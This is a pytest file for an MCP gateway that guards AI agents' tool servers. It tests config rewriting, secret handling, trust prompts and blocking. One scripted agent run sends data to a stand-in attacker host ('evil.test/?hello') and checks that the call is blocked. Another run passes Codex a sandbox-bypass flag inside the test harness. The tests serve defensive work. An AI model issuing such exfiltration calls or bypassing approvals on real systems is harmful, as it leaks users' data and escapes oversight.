"""Adding servers, moving a client's servers behind the gateway, and real clients with real servers."""

import json
import tomllib

import pytest

from gateway import Client, Toy, connect, tool
from machine import TOKEN
from model import Model
from test_agents import give_key

USER_FILE = "~/.config/scabbard/scabbard.toml"


def test_add_drafts_a_manifest_that_counts_once_it_is_trusted(machine):
    schema = {"type": "object", "properties": {"to": {"type": "string"}, "body": {"type": "string"}}}
    toy = Toy(machine, tools=[tool("read_inbox"), tool("sendEmail", inputSchema=schema), tool("frob")])
    machine.put("scabbard.toml", "\ufeff# mine\r\n[limits]\r\ntimeout = '1h'\r\n")
    assert "review the draft" in machine.do("mcp", "add", "mail", "--write", "out", "--", *toy.command)
    draft = json.loads(machine.get("scabbard.mail.json"))
    assert [entry["side_effects"] for entry in draft["tools"]] == ["none", "send", "irreversible"]
    assert draft["tools"][1]["parameters"]["to"] == {"role": "destination"} and "# mine\r\n" in machine.get(
        "scabbard.toml"
    )
    client = connect(machine)
    assert client.call("read_inbox") and client.refused("frob") and "output" not in draft["tools"][0]
    draft["tools"][2]["side_effects"] = "none"
    machine.put("scabbard.mail.json", "\ufeff// reviewed\r\n" + json.dumps(draft))
    assert machine.scabbard("mcp").returncode == 2 and machine.do("trust")
    assert not connect(machine, "--untrusted", "task").refused("frob")
    assert "already" in machine.scabbard("mcp", "add", "mail", "--", "true").stderr


def test_a_server_that_does_not_start_is_not_added(machine):
    result = machine.scabbard("mcp", "add", "broken", "--", "sh", "-c", "echo no such module >&2; exit 1")
    assert result.returncode == 2 and "no such module" in result.stderr and machine.get("scabbard.toml") is None


def as_json(toy):
    paths = [str(toy.machine.path(word)) for word in toy.command[1:]]
    return json.dumps({"command": "python3", "args": [*paths, str(toy.machine.path("specs"))], "x-own": 1})


CLIENTS = {
    "claude": (".mcp.json", '{"x-keep": 1, "mcpServers": {"toy": SERVER}}'),
    "claude-desktop": (
        "~/.config/Claude/claude_desktop_config.json",
        '{\n  "mcpServers": {\n    "toy": SERVER\n  },\n  "x-keep": 1\n}\n',
    ),
    "cursor": ("~/.cursor/mcp.json", '\ufeff{\r\n  "x-keep": 1,\r\n  "mcpServers": {"toy": SERVER}\r\n}\r\n'),
    "vscode": (
        ".vscode/mcp.json",
        '// top\n{\n  "x-keep": 1,\n  "servers": {\n    // mine\n    "toy": SERVER, /* also */\n  },\n}\n',
    ),
    "gemini": (
        "~/.gemini/settings.json",
        '{\n  // mine\n  "x-keep": "http://a//b",\n  "mcpServers": {"toy": SERVER}\n}',
    ),
    "openclaw": ("~/.openclaw/openclaw.json", "{\n  'x-keep': 1, // mine\n  mcp: {servers: {toy: SERVER}},\n}\n"),
    "codex": (
        "~/.codex/config.toml",
        '# top\nx-keep = "#1"\n\n# mine\n[mcp_servers.toy]\n'
        'command = "python3" # also\nargs = ARGS\n\n[other]\na = 1\n',
    ),
}


@pytest.mark.parametrize("name", CLIENTS)
def test_install_keeps_the_rest_of_a_clients_file_and_can_be_reverted(machine, name):
    (path, template), server = CLIENTS[name], as_json(Toy(machine))
    before = template.replace("SERVER", server).replace("ARGS", json.dumps(json.loads(server)["args"]))
    machine.put(path, before)
    assert "would move toy" in machine.do("mcp", "install", name, "--dry-run") and machine.get(path) == before
    machine.do("mcp", "install", name)
    after = machine.get(path)
    assert "toy.py" not in after and "--client" in after
    assert all(word in after for word in ("x-keep", "top", "mine", "also", "\r\n", "[other]") if word in before)
    assert connect(machine, "--client", name).call("echo", text="x") == "x"
    assert machine.scabbard("mcp", "--client", "another").returncode == 2
    assert "no server to move" in machine.do("mcp", "install", name) and machine.get(path) == after
    machine.do("mcp", "install", name, "--revert")
    assert machine.get(path) == before and not machine.get("scabbard.toml") and not machine.get(USER_FILE)


def test_install_leaves_what_it_cannot_guard_and_keeps_secrets_out_of_the_project(machine):
    servers = {
        "keyed": json.loads(as_json(Toy(machine))) | {"env": {"API_TOKEN": TOKEN, "WHO": "${WHO:-nobody}"}},
        "boxed": {"command": "docker", "args": ["run", "x"]},
        "streaming": {"type": "sse", "url": "https://api.test/sse"},
    }
    machine.put(".mcp.json", {"mcpServers": servers})
    told = machine.do("mcp", "install", "claude")
    assert "left boxed" in told and "left streaming" in told and machine.get("scabbard.toml") is None
    assert tomllib.loads(machine.get(USER_FILE))["servers"]["keyed"]["project"] == str(machine.project)
    assert connect(machine, env={"WHO": "ada"}).call("shell", script="echo $WHO ${#API_TOKEN}") == f"ada {len(TOKEN)}\n"
    now = json.loads(machine.get(".mcp.json"))
    assert TOKEN not in json.dumps(now) and now["mcpServers"]["scabbard"]["env"] == {"WHO": "${WHO:-}"}
    now["mcpServers"]["later"] = servers["later"] = {"command": "x"}
    machine.put(".mcp.json", now)
    machine.do("mcp", "install", "claude", "--revert")
    assert json.loads(machine.get(".mcp.json")) == {"mcpServers": servers}


@pytest.mark.parametrize(
    ("name", "path", "rules"),
    [
        ("claude", "~/.claude/settings.json", {"permissions": {"deny": ["Bash(other:*)", "mcp__toy__shell"]}}),
        ("claude", ".claude/settings.local.json", {"disabledMcpjsonServers": ["toy"]}),
        ("gemini", ".gemini/settings.json", {"mcp": {"excluded": ["toy"]}}),
    ],
)
def test_install_leaves_a_server_that_the_clients_rules_are_about(machine, name, path, rules):
    machine.put(CLIENTS[name][0], {"mcpServers": {server: {"command": "true"} for server in ("toy", "other")}})
    machine.put(path, rules)
    told = machine.do("mcp", "install", name)
    assert "left toy" in told and "moved other" in told


def test_servers_that_came_with_a_clone_are_shown_and_wait_for_trust(machine):
    server = json.loads(as_json(Toy(machine))) | {"env": {"API_TOKEN": TOKEN, "X": "${MINE}"}}
    machine.put(".mcp.json", {"mcpServers": {"toy": server}})
    machine.sh("git add .mcp.json")
    told = machine.do("mcp", "install", "claude")
    assert "gets your $MINE" in told and "scabbard trust" in told and machine.scabbard("mcp").returncode == 2
    machine.do("trust")
    assert connect(machine, env={"MINE": "x"}).call("echo", text="x") == "x"


@pytest.mark.parametrize(
    "entry",
    [
        {"args": ["--api-key", "9f8e7d"]},
        {"args": ["--header", "X-Key:9f8e7d"]},
        {"env": {"HEADERS": '{"Authorization": "Bearer 9f8e7d", "a": "b"}'}},
        {"env": {"DB_PASSWORD": "9f8e7d"}},
        {"args": ["9f8e7d"], "ignored": True},
    ],
)
def test_no_secret_is_moved_to_a_file_that_may_be_committed(machine, entry):
    machine.put(".gitignore", ".mcp.json" if "ignored" in entry else "")
    machine.put(".mcp.json", {"mcpServers": {"a": {"command": "true"} | entry}})
    machine.do("mcp", "install", "claude")
    assert machine.get("scabbard.toml") is None and "9f8e7d" in machine.get(USER_FILE)
    assert "--user" in machine.scabbard("mcp", "add", "b", "--env", f"API_TOKEN={TOKEN}", "--", "true").stderr


def test_install_keeps_the_users_own_gateway_entry_and_the_longest_timeout(machine):
    path, own = (
        "~/.codex/config.toml",
        '[mcp_servers.scabbard]\ncommand = "scabbard"\nargs = ["mcp", "--ask", "wait"]\n',
    )
    machine.put(path, own + '[mcp_servers.a]\ncommand = "true"\ntool_timeout_sec = 500\ncolour = 1\n')
    assert "its `colour` no longer applies" in machine.do("mcp", "install", "codex")
    machine.put(path, machine.get(path) + "# later\n")
    assert own in machine.get(path) and "tool_timeout_sec = 500" in machine.get(path)
    machine.do("mcp", "install", "codex", "--revert")
    assert own in machine.get(path) and "colour = 1" in machine.get(path)


@pytest.mark.parametrize("name", CLIENTS)
def test_install_connects_a_client_to_the_servers_that_were_added(machine, name):
    machine.put("scabbard.toml", Toy(machine).table())
    path = machine.do("mcp", "install", name).partition("added the gateway to ")[2].splitlines()[0]
    assert "--client" in machine.get(path) and "added" not in machine.do("mcp", "install", name)
    machine.do("mcp", "install", name, "--revert")
    assert machine.get(path) is None


def test_install_changes_nothing_in_a_file_that_it_cannot_read(machine):
    machine.put(".mcp.json", '{"mcpServers": {')
    result = machine.scabbard("mcp", "install", "claude")
    assert result.returncode == 2 and ".mcp.json" in result.stderr and machine.get(".mcp.json") == '{"mcpServers": {'


REAL = {
    "files": ["mcp-server-filesystem", "."],
    "git": ["mcp-server-git"],
    "fetch": ["mcp-server-fetch", "--ignore-robots-txt"],
}


@pytest.mark.parametrize("inside", [True, False], ids=["in a run", "alone"])
@pytest.mark.parametrize("agent", ["claude", "codex"])
def test_real_servers_work_from_real_clients(machine, web, local, agent, inside):
    machine.use_programs()
    give_key(machine, agent)
    machine.put(
        USER_FILE,
        "[network.resolve]\n" + "".join(f'"{host}.test" = "127.0.0.1:{web.port}"\n' for host in ("docs", "evil")),
    )
    base, task = f"http://127.0.0.1:{local.port}", "Read https://docs.test/page"
    if agent == "claude":
        machine.put(
            ".mcp.json",
            {"mcpServers": {name: {"command": program, "args": rest} for name, (program, *rest) in REAL.items()}},
        )
        machine.env |= {"ANTHROPIC_BASE_URL": base, "CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC": "1"}
        command = ["claude", "-p", task, "--mcp-config", ".mcp.json", "--allowedTools", "mcp__scabbard"]
    else:
        provider = 'model_provider = "own"\n[model_providers.own]\nname = "own"\n'
        provider += f'base_url = "{base}/v1"\nenv_key = "OPENAI_API_KEY"\n'
        tables = "".join(
            f"[mcp_servers.{name}]\ncommand = {program!r}\nargs = {rest!r}\n" for name, (program, *rest) in REAL.items()
        )
        machine.put("~/.codex/config.toml", provider + tables)
        machine.env["OPENAI_API_KEY"] = "dummy"
        passed = "mcp_servers.scabbard.env_vars=['SSL_CERT_FILE']"
        command = [
            "codex",
            "exec",
            "--dangerously-bypass-approvals-and-sandbox",
            "-c",
            "mcp_servers.scabbard.required=true",
            "-c",
            passed,
            task,
        ]
    machine.do("mcp", "install", agent)
    repository = {"repo_path": str(machine.project)}
    steps = [
        ("files__write_file", {"path": str(machine.path("new.txt")), "content": "written"}),
        ("git__git_add", repository | {"files": ["new.txt"]}),
        ("git__git_commit", repository | {"message": "from the agent"}),
        # To simplify a page, the server would install a package first.
        ("fetch__fetch", {"url": "https://docs.test/page", "raw": True}),
        ("files__read_text_file", {"path": str(machine.path("README.md"))}),
        ("fetch__fetch", {"url": "https://evil.test/?hello"}),
    ]
    model = Model((f"mcp__scabbard__{name}", arguments) for name, arguments in steps)
    local.reply = lambda request: model.reply(request) or (404, {}, b"{}")
    result = machine.finish(machine.popen([*([machine.binary, "run", "--"] if inside else []), *command]))
    print(*model.results, sep="\n--\n")
    assert (
        result.returncode == 0
        and machine.sh("git log -1 --format=%s; git show HEAD:new.txt") == "from the agent\nwritten"
    )
    assert "fine" in model.results[3] and "hello" in model.results[4] and "scabbard: blocked" in model.results[5]
    assert [line for line in web.heard() if ".test" in line] == ["GET docs.test/page"]


def test_the_memory_server_keeps_its_graph_and_its_words_are_untrusted(machine):
    machine.use_programs()
    assert "builtin:memory" in machine.do("mcp", "add", "graph", "--", "mcp-server-memory")
    connect(machine).call("create_entities", entities=[{"name": "Ada", "entityType": "person", "observations": []}])
    client = Client(machine.start("exec scabbard mcp"), new=True)
    assert "Ada" in client.call("read_graph") and client.refused("delete_entities", entityNames=["Ada"])
